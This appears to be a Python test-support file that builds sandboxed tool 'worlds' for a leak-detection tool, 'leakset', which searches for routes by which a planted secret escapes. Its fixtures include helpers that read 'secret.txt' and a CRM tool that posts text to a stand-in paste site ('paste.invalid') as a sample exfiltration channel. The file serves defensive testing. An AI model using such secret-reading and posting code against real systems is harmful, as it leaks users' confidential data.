"""Small worlds with a stand-in network. Each tool reads the secret by itself, so depth 1 is enough."""

import re
import textwrap
from pathlib import Path

import leakset
from tests.support import need_isolation

ANYWHERE = 'internet = { network = "*" }'
PRELUDE = """
import http.client, json, os, socket, ssl, subprocess, urllib.request

def _secret():
    with open("secret.txt") as file:
        return file.read()

def _send(url, data=None, **headers):
    headers = {name.replace("_", "-"): value for name, value in headers.items()}
    request = urllib.request.Request(url, data and data.encode(), headers)
    return urllib.request.urlopen(request, timeout=5).read().decode()

def _run(*words):
    done = subprocess.run(words, capture_output=True, text=True)
    assert not done.returncode, done.stderr
    return done.stdout
"""


def network_world(tools, outlets=ANYWHERE, more="", top='secrets = ["key"]'):
    """Each function is a call. One that takes `text` is passed the last result."""
    need_isolation()
    tools = textwrap.dedent(tools)
    calls = "".join(
        f'[[calls]]\ntool = "{name}"\n' + ('args = { text = "{{last}}" }\n' if argument else "")
        for name, argument in re.findall(r"(?m)^(?:async )?def ([a-z]\w*)\((\w*)", tools)
    )
    Path("tools.py").write_text(PRELUDE + tools)
    Path("world.toml").write_text(
        f'tools = "tools.py"\n{top}\n[files]\n"secret.txt" = "{{{{secret.key}}}}"\n'
        f"[outlets]\n{textwrap.dedent(outlets)}\n{textwrap.dedent(more)}\n{calls}"
    )
    return "world.toml"


def sweep(world, depth=1, **options):
    return leakset.sweep(world, depth=depth, workers=1, **options)


def by_route(run):
    return {" ".join(each.calls): each for each in run.minimal}


CRM = """
    def customer():
        return json.loads(_send("https://crm.invalid/customers/7?full=1"))["note"]

    def log(text):
        _send("https://crm.invalid/log", text)

    def post(text):
        _send("https://paste.invalid/new", text, X_Client="desk")
"""
REPLIES = """
    [[replies]]
    host = "crm.invalid"
    method = "post"
    path = "/customers/*"
    status = 405

    [[replies]]
    host = "CRM.invalid"
    path = "/customers/*"
    json = { note = "{{secret.note}}" }
"""


def crm_world(tools=CRM):
    return network_world(
        tools, 'internet = { network = "*", except = ["crm.*"] }', REPLIES, 'secrets = ["key", "note"]'
    )
